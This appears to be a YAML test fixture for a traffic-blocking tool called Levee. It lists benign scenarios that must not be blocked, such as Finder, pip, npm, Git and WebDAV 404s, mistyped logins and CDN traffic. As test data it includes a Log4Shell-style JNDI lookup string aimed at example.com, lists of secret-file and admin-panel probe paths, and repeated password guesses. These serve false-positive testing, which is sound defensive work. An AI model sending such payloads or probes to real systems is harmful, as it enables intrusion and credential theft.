# Ordinary users of ordinary apps. Nobody here may be blocked.

# Requests that another site caused

- story: readers of a forum page that embeds a secret three times, four of them in one /24
  traffic:
    - { times: 3, every: 5ms, from: 203.0.113.1, as: [chrome, forum image], request: "GET /.env?<n>", status: 404 }
    - { times: 3, every: 5ms, from: 203.0.113.2, as: [chrome, forum image], request: "GET /.env?<n>", status: 404 }
    - { times: 3, every: 5ms, from: 203.0.113.3, as: [chrome, forum image], request: "GET /.env?<n>", status: 404 }
    - { times: 3, every: 5ms, from: 203.0.113.4, as: [chrome, forum image], request: "GET /.env?<n>", status: 404 }

- story: a reader who comes back all day to a page that embeds ten secrets, tools, scripts and an exploit
  traffic:
    - { each: secrets, times: 500, every: 1m, as: [chrome, forum image], request: GET /<item>, status: 404 }
    - { each: [phpmyadmin, actuator/env, x.php, y.php, z.php, wp-login.php, server-status], times: 70, every: 9m,
        as: [chrome, forum image], request: GET /<item>, status: 404 }
    - { times: 3, as: [chrome, forum image], request: "GET /?x=%24{jndi:ldap://example.com}" }

- story: the same over plain HTTP, where a browser sends no Sec-Fetch headers, and with the referrer held back
  traffic:
    - { each: secrets, as: chrome, headers: { referer: "http://forum.example/t/1" }, request: GET /<item>, status: 404 }
    - { each: secrets, from: 203.0.114.1, as: [chrome, image], request: GET /<item>, status: 404 }
    - { each: [.env, .git/config, .npmrc], from: 203.0.115.1, as: chrome, request: GET /<item>, status: 404 }

- story: a comment on the site itself embeds secrets, and a crawler follows its links
  traffic:
    - { each: secrets, as: [chrome, own image], request: GET /<item>, status: 404 }
    - { each: [.env, .git/config, wp-login.php], from: 203.0.114.1, as: crawler, request: GET /<item>, status: 404 }

# Files that only share a name with a secret

- story: someone reads a repository's dot files in Gitea
  traffic:
    - { each: [.env.example, .npmrc, .docker/config.json, .github/workflows/ci.yml, .gitignore, .editorconfig],
        times: 60, request: GET /ann/app/src/branch/b<n>/<item>, answer: { content-type: text/html } }

- story: a bot looks for dot files in every repository of a code host
  traffic:
    - { request: GET /api/v1/version }
    - { at: 1s, times: 200, every: 200ms, request: GET /api/v1/repos/team/app<n>/files/.npmrc, status: 404 }

- story: a signed-in sync client fetches its owner's dot files, and is asked for its password each time
  traffic:
    - { each: [.ssh/config, .aws/credentials, .npmrc, .git/config, .env], request: GET /files/<item>, status: 401,
        answer: { www-authenticate: Basic } }
    - { at: 100ms, each: [.ssh/config, .aws/credentials, .npmrc, .git/config, .env], basic: "ann:right",
        request: GET /files/<item>, answer: { content-type: application/octet-stream, content-length: "1<n>" } }

- story: rclone copies a Git repository to a WebDAV share at the top of the site, and back
  traffic:
    - { basic: "ann:right", request: PROPFIND /, status: 207 }
    - { at: 1s, times: 150, every: 500ms, basic: "ann:right", request: PROPFIND /.git/objects/<n>, status: 404 }
    - { at: 1100ms, times: 150, every: 500ms, basic: "ann:right", request: PUT /.git/objects/<n>, status: 201 }
    - { at: 2m, times: 150, every: 500ms, basic: "ann:right", request: GET /.git/objects/<n>,
        answer: { content-type: application/octet-stream, content-length: 41 } }

- story: an owner works in phpMyAdmin, and a monitor with a stale token polls the actuator
  traffic:
    - { times: 30, request: GET /phpmyadmin/page<n>.php, answer: { content-type: text/html } }
    - { each: [health, info, metrics, prometheus], times: 400, every: 10s, from: 203.0.114.1,
        headers: { authorization: Bearer old }, request: GET /actuator/<item>, status: 401 }

# A 404 that is an answer

- story: the Finder asks a share for a twin of each file
  traffic:
    - { times: 40, every: 100ms, request: PROPFIND /dav/._report<n>.docx, status: 404 }
    - { each: [.DS_Store, .hidden, .Spotlight-V100, .metadata_never_index, .Trashes, backup, .git],
        request: PROPFIND /dav/<item>, status: 404 }
    - { times: 100, every: 100ms, request: PROPFIND /new<n>, status: 404 }

- story: pip installs with the site as an extra index
  traffic: { each: packages, times: 240, every: 200ms, as: pip, request: GET /simple/<item>-<n>/, status: 404 }

- story: a package client that Levee does not know looks up a dozen names, on twelve pods
  pods: 12
  traffic: { each: packages, every: 50ms, request: GET /index/<item>/, status: 404 }

- story: it looks up two hundred names in a folder that the site serves
  traffic:
    - { request: GET /index/ours/ }
    - { at: 1s, times: 200, every: 200ms, request: GET /index/theirs<n>/, status: 404 }

- story: npm looks up names at the top of a registry
  traffic:
    - { each: [express, debug, config, lodash, tmp, mysql, redis, test], times: 80, every: 50ms,
        headers: { user-agent: npm/10.8.2 node/v20 }, request: GET /<item>-<n>, status: 404 }

- story: npm asks Verdaccio for optional packages that it does not have
  traffic:
    - { headers: { user-agent: npm/11.0.0 node/v20 }, request: GET /widget, answer: { content-type: application/json } }
    - { at: 1s, each: [fsevents, bufferutil, encoding, canvas, sharp, bcrypt, sqlite3, snappy, kerberos, saslprep, keytar, fibers],
        every: 10ms, headers: { user-agent: npm/11.0.0 node/v20 }, request: GET /<item>, status: 404 }

- story: a music app lists artists that have no picture
  traffic:
    - { times: 60, every: 50ms, request: GET /share/img/eyJhbGciOiJIUzI1NiJ9.eyJpZCI6ImFyLTE<n>In0.kV3q9Zx7Lw2, status: 404 }
  hidden: [eyjpzci6]

- story: a link follower takes other sites' addresses, phone numbers and templates for paths
  traffic:
    - { times: 30, request: GET /https%3A/example.com/page<n>, status: 404 }
    - { times: 30, request: GET /tel%3A555010<n>, status: 404 }
    - { times: 30, request: GET /about/mailto%3Aann<n>@example.com, status: 404 }
    - { times: 30, request: GET /www.example<n>.com/index.php, status: 404 }
    - { times: 30, request: "GET /%24%7Bname<n>%7D", status: 404 }
    - { each: [phpmyadmin, wp-login.php, .env], request: GET /https%3A/example.com/<item>, status: 404 }
  hidden: [ann1@example.com]

- story: a crawler follows old links to a site that once ran PHP
  traffic:
    - { times: 200, every: 10s, as: crawler, request: GET /page<n>.php, status: 404 }
    - { at: 5s, times: 200, every: 10s, as: crawler, request: GET /page<n>, answer: { content-type: text/html } }

- story: a tab whose session ran out sends each API call to the sign-in service
  traffic:
    - { times: 22, every: 20ms, request: GET /call<n>, status: 302, answer: { location: "https://id.example/gate?u=<n>" } }
    - { times: 60, every: 20ms, from: 203.0.114.1, as: [chrome, own fetch], request: GET /api/v<n>/things, status: 302,
        answer: { location: /users/sign_in } }

# Refusals

- story: a gallery loads 750 thumbnails, and is reloaded once
  traffic:
    - { times: 750, every: 5ms, as: [chrome, own image], request: GET /thumbs/<n>.jpg }
    - { at: 20s, times: 750, every: 5ms, as: [chrome, own image], request: GET /thumbs/<n>.jpg }

- story: the same with thumbnails named by a query, and in an app that sends no browser headers
  traffic:
    - { times: 1500, every: 5ms, as: [chrome, own image], request: "GET /thumb?id=<n>" }
    - { times: 750, every: 5ms, from: 203.0.114.1, request: GET /photos/<n>/preview }

- story: a neighbour in the subnet used the allowance
  config: "limits: [20/1m per subnet]"
  traffic:
    - { times: 20, every: 10ms, from: 203.0.113.9 }
    - { at: 1s, times: 300, every: 100ms, gets: 429 }

- story: another user of the tenant used the allowance, on another pod
  config: "limits: [600/1m per ip, 20/1m per header.x-tenant]"
  pods: 2
  traffic:
    - { times: 18, every: 10ms, from: 198.51.100.9, headers: { x-tenant: acme } }
    - { at: 1s, times: 300, every: 100ms, headers: { x-tenant: acme } }

- story: another holder of the key used the allowance
  config: "{ keys: [{ name: acme, key: secret-key }], limits: [20/1m per api_key] }"
  traffic:
    - { times: 20, every: 10ms, from: 198.51.100.9, headers: { x-api-key: secret-key } }
    - { at: 1s, times: 300, every: 100ms, headers: { x-api-key: secret-key }, gets: 429 }

# Logins

- story: Git is asked for its password on a login tier, and gives it
  config: "tiers: [{ name: git, match: /repos/**, login: true }]"
  traffic:
    - { times: 50, as: git, request: GET /repos/r<n>/info/refs, status: 401, answer: { www-authenticate: Basic } }
    - { at: 100ms, times: 50, as: git, basic: "ann:right", request: GET /repos/r<n>/info/refs }
    - { at: 200ms, times: 50, as: git, headers: { content-type: application/x-git-upload-pack-request },
        request: POST /repos/r<n>/git-upload-pack, status: 401, answer: { www-authenticate: Basic } }
    - { at: 300ms, times: 50, as: git, basic: "ann:right", request: POST /repos/r<n>/git-upload-pack }

- story: curl posts data on a login tier, first without its password and then with it
  config: "tiers: [{ name: api, match: /api/**, login: { account: basic.user } }]"
  traffic:
    - { times: 50, request: POST /api/notes, json: '{"text":"note <n>"}', status: 401, answer: { www-authenticate: Basic } }
    - { at: 100ms, times: 50, basic: "ann:right", request: POST /api/notes, json: '{"text":"note <n>"}', status: 201 }

- story: a forgotten device repeats one old password to twenty pods, with a new form token and time on each try
  pods: 20
  traffic:
    - { times: 400, every: 7s, request: POST /login, status: 401,
        json: '{"email":"ann@example.com","password":"old","csrfToken":"t<n>x","sent":"2026-12-21T10:00:00.<n>Z"}' }
    - { times: 400, every: 2s, from: 203.0.114.1, basic: "ann:old", request: PROPFIND /dav/folder<n>, status: 401 }

- story: a forgotten job repeats one rotated API key
  config: "{ keys: [{ name: acme, key: new-key }], tiers: [{ match: /api/**, require: key }] }"
  pods: 3
  traffic: { times: 200, every: 2s, headers: { x-api-key: old-key }, request: GET /api/stock, gets: 401 }

- story: a blogging app makes forty XML-RPC calls with the right password
  traffic:
    - { each: [wp.getPosts, wp.getPost, wp.getOptions, metaWeblog.getRecentPosts], times: 40, every: 7s,
        request: POST /xmlrpc.php, answer: { content-type: text/xml },
        xml: "<methodCall><methodName><item></methodName><params><param><value><int>1</int></value></param><param><value><string>ann</string></value></param><param><value><string>right</string></value></param><param><value><int><n></int></value></param></params></methodCall>",
        page: "<methodResponse><params><param><value><array/></value></param></params></methodResponse>" }

- story: the same app after the password was changed
  traffic:
    - { each: [wp.getPosts, wp.getPost, wp.getOptions], times: 40, every: 7s, request: POST /xmlrpc.php,
        xml: "<methodCall><methodName><item></methodName><params><param><value><int>1</int></value></param><param><value>ann</value></param><param><value>old</value></param><param><value><int><n></int></value></param></params></methodCall>",
        page: "<methodResponse><fault><value><struct><member><name>faultCode</name><value><int>403</int></value></member></struct></value></fault></methodResponse>" }

- story: an office signs in to a form, and one in three mistypes first
  config: "tiers: [{ name: login, match: POST /accounts/login, login: true }]"
  traffic:
    - { times: 50, every: 9s, request: POST /accounts/login/, form: "username=clerk<n>&password=typo",
        answer: { content-type: text/html } }
    - { at: 4s, times: 150, every: 3s, request: POST /accounts/login/, form: "username=clerk<n>&password=right",
        status: 302, answer: { location: /home, set-cookie: session=s<n> } }

- story: the same on an API that is on no login tier
  config: "service: shop"
  traffic:
    - { times: 50, every: 9s, request: POST /api/login, json: '{"user":"clerk<n>","password":"typo"}', status: 401 }
    - { at: 4s, times: 150, every: 3s, request: POST /api/login, json: '{"user":"clerk<n>","password":"right"}' }

- story: an author mistypes eight times in a day on WordPress
  traffic:
    - { times: 8, every: 1h, as: [chrome, own page], request: POST /wp-login.php, form: "log=ann&pwd=typo<n>",
        answer: { content-type: text/html } }

- story: a stranger uses up an account's allowance, and its owner still gets in at home
  config: "tiers: [{ name: login, match: POST /login, login: { account: json.email }, limits: [5/1m per json.email] }]"
  pods: 2
  traffic:
    - { request: POST /login, json: '{"email":"ann@example.com","password":"right"}' }
    - { at: 29d, times: 8, from: 198.51.<NN>, request: POST /login, status: 401,
        json: '{"email":"ann@example.com","password":"guess<n>"}' }
    - { at: 29d10s, times: 5, request: POST /login, json: '{"email":"Ann@example.com","password":"right"}', gets: 200 }
    - { at: 29d20s, request: POST /login, json: '{"email":"ann@example.com","password":"right"}', gets: 429 }
    - { at: 29d20s, from: 203.0.114.1, request: POST /login, json: '{"email":"ann@example.com","password":"right"}', gets: 429 }
    - { at: 60d, times: 8, from: 198.51.<NN>, request: POST /login, status: 401,
        json: '{"email":"ann@example.com","password":"guess<n>"}' }
    - { at: 60d10s, request: POST /login, json: '{"email":"ann@example.com","password":"right"}', gets: 429 }

- story: an app whose answers Levee cannot read is pointed out
  traffic:
    - { times: 25, from: 198.51.<NN>, request: POST /login, form: "user=u<n>&password=p", answer: { content-type: text/plain } }
  warns: has seen only logins whose outcome is unknown

- story: so is one that seems to let everybody in
  traffic: { times: 60, from: 198.51.<NN>, request: POST /login, json: '{"user":"u<n>","password":"p"}' }
  warns: has never seen a failure

# A CDN that is not a trusted proxy

- story: an edge carries many people, some of whom probe, miss and mistype
  traffic:
    - { times: 2000, every: 200ms, headers: { x-forwarded-for: 198.51.<NN> }, request: GET /page<n> }
    - { at: 10s, each: secrets, times: 30, every: 10s, headers: { x-forwarded-for: 192.0.2.<n> }, request: GET /<item>, status: 404 }
    - { at: 10s, times: 100, every: 2s, headers: { x-forwarded-for: 198.52.<NN> }, request: GET /gone<n>, status: 404 }
    - { at: 10s, times: 30, every: 10s, headers: { cf-connecting-ip: 198.53.<NN> }, request: POST /login,
        json: '{"user":"u<n>","password":"typo"}', status: 401 }
  warns: 'trusted_proxies: ["203.0.113.7"]'

- story: the same behind a load balancer that is trusted
  config: "clients: { trusted_proxies: [10.0.0.1] }"
  traffic:
    - { times: 100, from: 10.0.0.1, headers: { x-forwarded-for: "198.51.<NN>, 203.0.113.7" }, request: GET /page<n> }
    - { at: 20s, each: secrets, times: 20, every: 4s, from: 10.0.0.1, headers: { x-forwarded-for: "192.0.2.<n>, 203.0.113.7" },
        request: GET /<item>, status: 404 }
  warns: 'trusted_proxies: ["203.0.113.7"]'

- story: Cloudflare's edges are known by their addresses
  traffic: { each: secrets, times: 100, from: 172.70.1.<n>, request: GET /<item>, status: 404 }
  warns: https://www.cloudflare.com/ips-v4
